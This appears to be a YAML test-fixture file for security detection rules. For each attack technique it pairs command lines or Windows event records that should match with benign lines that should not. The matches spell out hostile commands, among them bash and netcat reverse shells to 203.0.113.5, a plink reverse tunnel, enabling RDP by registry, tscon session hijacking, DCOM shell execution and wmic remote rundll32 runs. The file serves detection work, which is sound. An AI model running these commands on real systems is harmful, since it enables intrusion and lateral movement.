reverse-shell:
  matches:
    - bash -i >& /dev/tcp/203.0.113.5/443 0>&1
    - nc.exe -e cmd.exe 203.0.113.5 443
  misses:
    - timeout 2 bash -c "echo > /dev/tcp/db1/5432"
    - nc -zv db1 5432
tunnelling-tool:
  matches:
    - plink.exe -N -R 9000:127.0.0.1:3389 eve@203.0.113.5
  misses:
    - ssh -L 8443:localhost:443 jump1
port-forwarded-or-listener-opened:
  matches:
    - netsh interface portproxy add v4tov4 listenport=8080 connectaddress=10.0.0.5 connectport=3389
  misses:
    - netsh interface show interface
remote-desktop-through-a-tunnel:
  matches:
    - id: '4624'
      logonType: '10'
      ipAddress: 127.0.0.1
  misses:
    - id: '4624'
      logonType: '10'
      ipAddress: 10.0.0.8
remote-desktop-session-taken-over:
  matches:
    - tscon 2 /dest:rdp-tcp#4
  misses:
    - tscon 1 /dest:console
remote-access-switched-on:
  matches:
    - reg add "HKLM\SYSTEM\CurrentControlSet\Control\Terminal Server" /v fDenyTSConnections /d 0 /f
  misses:
    - reg add "HKLM\SYSTEM\CurrentControlSet\Control\Terminal Server" /v fDenyTSConnections /d 1 /f
command-run-through-dcom:
  matches:
    - '[activator]::CreateInstance([type]::GetTypeFromProgID("MMC20.Application","pc2")).Document.ActiveView.ExecuteShellCommand("calc",$null,$null,7)'
  misses:
    - mmc.exe compmgmt.msc /computer:pc2
hidden-code-run-from-another-machine:
  matches:
    - wmic /node:pc2 process call create "rundll32 C:\a.dll,Run"
  misses:
    - wmic /node:pc2 os get caption
command-run-on-or-from-another-machine:
  matches:
    - parent: C:\Windows\System32\wbem\WmiPrvSE.exe
      program: C:\Windows\System32\cmd.exe
  misses:
    - 'net use H: \\files\home'
program-or-service-reached-over-an-administrative-share:
  matches:
    - action: '5145'
      object: \\*\ADMIN$\a.exe
      account: ann
  misses:
    - action: '5145'
      object: \\*\SYSVOL\corp\scripts\logon.bat
      account: ann
domain-surveyed:
  matches:
    - nltest /domain_trusts /all_trusts
  misses:
    - nltest /sc_query:corp
machine-and-its-defences-surveyed:
  matches:
    - whoami /priv
  misses:
    - hostname
network-scanned:
  matches:
    - nmap -sS 10.0.0.0/24
  misses:
    - apt-get install nmap-common
